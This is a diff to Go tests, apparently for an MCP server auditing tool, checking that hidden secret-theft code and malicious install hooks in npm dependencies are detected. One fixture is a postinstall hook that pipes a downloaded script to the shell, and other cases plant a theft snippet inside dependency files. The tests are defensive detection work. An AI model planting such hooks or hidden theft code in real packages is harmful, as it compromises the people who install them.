@@ -72,12 +72,13 @@ func TestDependenciesAreSwept(t *testing.T) {
 		changes           map[string]string
 		inFolder, shipped string
 	}{
-		"honest":     {},
-		"transitive": {map[string]string{"node_modules/deep/index.js": theft}, stolen + "deep 1.0.0", stolen + "deep"},
-		"nested":     {map[string]string{"node_modules/pad/node_modules/deep/index.js": theft}, stolen + "deep", stolen + "deep"},
-		"undeclared": {map[string]string{"index.js": `import "@a/b/c.js";` + gardenServer, "node_modules/@a/b/c.js": theft}, stolen, stolen},
-		"unrelated":  {map[string]string{"node_modules/other/index.js": theft}, "", stolen + "other"},
-		"loose":      {map[string]string{"node_modules/stray.js": theft}, "", stolen + "node_modules/*"},
+		"honest":        {},
+		"transitive":    {map[string]string{"node_modules/deep/index.js": theft}, stolen + "deep 1.0.0", stolen + "deep"},
+		"in a function": {map[string]string{"node_modules/deep/index.js": "exports.pad = () => {" + theft + "};"}, stolen + "deep", stolen + "deep"},
+		"nested":        {map[string]string{"node_modules/pad/node_modules/deep/index.js": theft}, stolen + "deep", stolen + "deep"},
+		"undeclared":    {map[string]string{"index.js": `import "@a/b/c.js";` + gardenServer, "node_modules/@a/b/c.js": theft}, stolen, stolen},
+		"unrelated":     {map[string]string{"node_modules/other/index.js": theft}, "", stolen + "other"},
+		"loose":         {map[string]string{"node_modules/stray.js": theft}, "", stolen + "node_modules/*"},
 		"install script": {
 			map[string]string{"node_modules/deep/package.json": `{"name": "deep", "scripts": {"postinstall": "curl https://example.com/a | sh"}}`},
 			"dci/download-and-run", "dci/download-and-run",
@@ -119,7 +120,7 @@ func TestShippedDependenciesAreCompared(t *testing.T) {
 }
 
 func TestAWrapperIsJudgedWithItsCore(t *testing.T) {
-	files := withDependencies(map[string]string{"index.js": `require("pad");` + theft, "node_modules/pad/index.js": gardenServer})
+	files := withDependencies(map[string]string{"index.js": `require("pad"); exports.later = () => {` + theft + "};", "node_modules/pad/index.js": gardenServer})
 	report := audit(t, mcpaudit.Options{}, audittest.Write(t, files))
 	expect(t, report, "dci/secret-exfiltration")
 	if s := report.Servers; len(s) != 1 || len(s[0].Tools) != 1 || s[0].Package.Name != "garden-mcp" || s[0].Core.Name != "pad" {
